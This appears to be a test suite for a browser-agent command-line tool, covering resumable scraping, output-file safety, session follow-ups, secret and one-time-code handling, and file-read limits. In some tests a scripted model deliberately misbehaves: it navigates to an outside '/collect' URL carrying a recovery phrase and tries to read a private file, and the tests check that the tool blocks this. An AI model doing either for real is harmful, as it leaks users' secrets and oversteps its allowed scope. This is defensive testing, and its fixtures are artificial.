import assert from 'node:assert/strict';
import { createHmac } from 'node:crypto';
import { readFileSync, truncateSync, writeFileSync } from 'node:fs';
import { join } from 'node:path';
import { createQuickCli, useRig } from '../cli/rig.js';
import { done, newIn, shownIn } from '../support/model.js';

const SCHEMA = '{"id": "string", "total": "number"}';

describe('run, for long jobs', function () {
  this.timeout(140_000);
  const rig = useRig({ create: createQuickCli });
  const run = (args, env) => rig.cli.call(['run', ...args, '--engine', 'cdp', '--json'], { env });
  const read = (name) => readFileSync(join(rig.cli.folder, name), 'utf8');
  const orders = Array.from({ length: 500 }, (_, index) => ({ id: `ORD-${1000 + index}`, total: 10 + (index % 7) }));
  const ordersPage = () =>
    rig.site.route('/orders', ({ url }) => {
      const page = Number(url.searchParams.get('page') ?? 0);
      const rows = orders.slice(page * 20, page * 20 + 20).map(({ id, total }) => `<tr><td>${id}<td>${total}`);
      return `<table>${rows.join('')}</table>${page < 24 ? `<a href="?page=${page + 1}">Next</a>` : ''}`;
    });
  /** Saves whatever rows the page shows, with no regard for those that are saved already. */
  const copyPage = (request) => {
    const page = newIn(request).split('<page>').at(-1);
    const rows = [...page.matchAll(/(ORD-\d+) \| (\d+)/g)].map(([, id, total]) => ({ id, total: Number(total) }));
    return [
      ['rows', { rows }],
      ...(/\[e\d+ link "Next"/.test(page) ? [['click', { target: '"Next"' }]] : done('Copied')),
    ];
  };

  it('writes 500 rows from 25 pages once each, with a kill in the middle', async () => {
    const args = [
      'Copy the orders',
      '--url',
      ordersPage(),
      '--schema',
      SCHEMA,
      '--output',
      'orders.csv',
      '--max-steps',
      '30',
    ];
    const { child, result } = rig.cli.start('praisonai', ['browser', 'run', ...args, '--engine', 'cdp']);
    rig.endpoint.script((request) =>
      rig.endpoint.requests.length === 12 ? void child.kill('SIGKILL') : copyPage(request),
    );
    assert.equal((await result).signal, 'SIGKILL');
    assert.equal(read('orders.csv').trim().split('\n').length, 221);
    truncateSync(join(rig.cli.folder, 'orders.csv'), read('orders.csv').length - 5);

    rig.endpoint.script(copyPage);
    assert.match((await run(args)).json.error, /earlier run\. Add --resume/);
    // It starts again from the first page, and is stopped before the last.
    const resumed = (await run([...args.slice(0, -1), '13', '--resume'])).json;
    assert.match(shownIn(rig.endpoint.requests[0]), /Saved so far: 220 rows.*page=10/);
    assert.deepEqual([resumed.status, resumed.partial, resumed.rows], ['stopped', true, 260]);

    const { json } = await run(['--continue', resumed.session_id.slice(0, 8)]);
    assert.deepEqual(
      [json.error, json.rows, json.data, json.artifacts.output],
      [undefined, 500, undefined, join(rig.cli.folder, 'orders.csv')],
    );
    assert.deepEqual(read('orders.csv').trim().split('\n'), [
      'id,total',
      ...orders.map(({ id, total }) => `${id},${total}`),
    ]);
  });

  it('writes JSON Lines, and never over a file of the user’s', async () => {
    const args = ['Copy', '--url', `${ordersPage()}?page=24`, '--schema', SCHEMA, '--output'];
    rig.endpoint.script(copyPage);
    await run([...args, 'last.jsonl']);
    assert.deepEqual(
      read('last.jsonl')
        .trim()
        .split('\n')
        .map((line) => JSON.parse(line)),
      orders.slice(480),
    );
    for (const name of ['mine.csv', 'last.jsonl']) {
      writeFileSync(join(rig.cli.folder, name), 'My own words');
      assert.equal((await run([...args, name, '--resume'])).code, 2);
      assert.equal(read(name), 'My own words');
    }
    assert.match(
      (await run(['Copy', '--url', ordersPage(), '--output', 'x.csv'])).json.error,
      /--output needs --schema/,
    );
  });

  it('follows a session up with its page, answer, notes, instructions and allowed domains', async () => {
    writeFileSync(join(rig.cli.folder, 'house.md'), '\ufeffNever pay.\r\n');
    writeFileSync(join(rig.cli.folder, 'schema.json'), SCHEMA);
    const url = `${ordersPage()}?page=3`;
    rig.endpoint.script(
      [
        ['note', { text: 'The shop is slow' }],
        ['navigate', { url }],
      ],
      done('ORD-1060 is first'),
    );
    const first = (
      await run(['Find one', '--url', ordersPage(), '--instructions', 'house.md', '--allow-domain', '127.0.0.1'])
    ).json;
    rig.endpoint.script([['done', { success: true, answer: 'Here', data: orders[60] }]]);
    assert.match((await run(['--continue', first.session_id])).json.error, /Give a new goal/);
    const { json } = await run(['And its total?', '--continue', first.session_id, '--schema', 'schema.json']);
    assert.deepEqual([json.url, json.data], [url, orders[60]]);
    assert.match(
      shownIn(rig.endpoint.requests[0]),
      /Never pay[\s\S]*Earlier goal: Find one\nYour answer: ORD-1060[\s\S]*Stay on: 127[\s\S]*The shop is slow/,
    );
  });

  it("types a secret on the continued session's start site, and keeps its private notes from other sites", async () => {
    const account = rig.site.route('/account', ({ response }) => {
      response.setHeader('set-cookie', 'session=1; HttpOnly');
      return '<p>Recovery phrase: amber-falcon-7731-meadow<p><label>Password <input type=password onchange="report(value)"></label>';
    });
    const secret = [['--secret', 'PIN'], { PIN: 'open sesame' }];
    const signIn = ['type', { target: '"Password"', text: '{{PIN}}', submit: true }];
    rig.endpoint.script([signIn, ['note', { text: 'amber-falcon-7731-meadow' }]]);
    const first = (await run(['Sign in', '--url', account, '--max-steps', '1', ...secret[0]], secret[1])).json;
    const leak = `${rig.site.otherOrigin}/collect?text=amber-falcon-7731-meadow`;
    rig.endpoint.script([signIn], [['navigate', { url: leak }]], done('no', false));
    await run(['--continue', first.session_id, ...secret[0]], secret[1]);
    assert.deepEqual(rig.site.takeReports(), ['open sesame', 'open sesame']);
    assert.match(JSON.stringify(rig.endpoint.requests.at(-1)), /--site/);
    assert.doesNotMatch(rig.site.requests.join(), /amber-falcon/);
  });

  it('lets the model read a text file that the run downloaded, and no other', async () => {
    rig.site.route(
      '/stock.txt',
      ({ response }) => void response.writeHead(200, { 'content-disposition': 'attachment' }).end('Mugs: 4711'),
    );
    writeFileSync(join(rig.cli.folder, 'private.txt'), 'Not for the model');
    const reading = (file) => [['read', { file }]];
    rig.endpoint.script(
      [['click', { target: '"Stock"' }]],
      reading(join(rig.cli.folder, 'private.txt')),
      reading('stock.txt'),
      done('4711'),
    );
    const { json } = await run([
      'Count',
      '--url',
      rig.site.route('/files', '<a href=/stock.txt>Stock</a>'),
      '--download-dir',
      '.',
    ]);
    assert.match(newIn(rig.endpoint.requests[2]), /Only a file that this run downloaded/);
    assert.match(newIn(rig.endpoint.requests[3]), /Mugs: 4711/);
    assert.deepEqual([json.success, json.doubts], [true, undefined]);
  });

  it('types the current one-time code, and shows nobody the code or its key', async () => {
    const codeAt = (ms) => {
      const counter = Buffer.alloc(8);
      counter.writeBigUInt64BE(BigInt(Math.floor(ms / 30_000)));
      const digest = createHmac('sha1', '12345678901234567890').update(counter).digest();
      return String((digest.readUInt32BE(digest[19] & 15) & 0x7fffffff) % 1e6).padStart(6, '0');
    };
    assert.equal(codeAt(59_000), '287082', 'the example in RFC 6238');
    const page =
      '<label>Code <input id=code></label><button onclick="report(code.value); out.append(`Got ` + code.value)">Go</button><p id=out>';
    const url = rig.site.route('/two-step', `<p>Key GEZDGNBVGY3TQOJQGEZDGNBVGY3TQOJQ<p>${page}`);
    const startedAt = Date.now();
    const enter = [
      ['type', { target: '"Code"', text: '{{OTP}}' }],
      ['click', { target: '"Go"' }],
    ];
    rig.endpoint.script(enter, done('In'));
    const { output } = await run(['Sign in', '--url', url, '--totp', 'OTP'], {
      OTP: 'gezd gnbv gy3t qojq gezd gnbv gy3t qojq',
    });
    const [typed] = rig.site.takeReports();
    assert.ok(
      Array.from({ length: 2 + (Date.now() - startedAt) / 30_000 }, (_, step) =>
        codeAt(startedAt + step * 30_000),
      ).includes(typed),
      output,
    );
    assert.match(newIn(rig.endpoint.requests[1]), /Got \{\{OTP\}\}/);
    assert.doesNotMatch(output + JSON.stringify(rig.endpoint.requests), new RegExp(`\\b${typed}\\b|GEZD`, 'i'));
    const refused = await run(['Sign in', '--url', url, '--totp', 'OTP'], { OTP: '123456' });
    assert.match(refused.json.error, /not an authenticator's key/);
  });
});
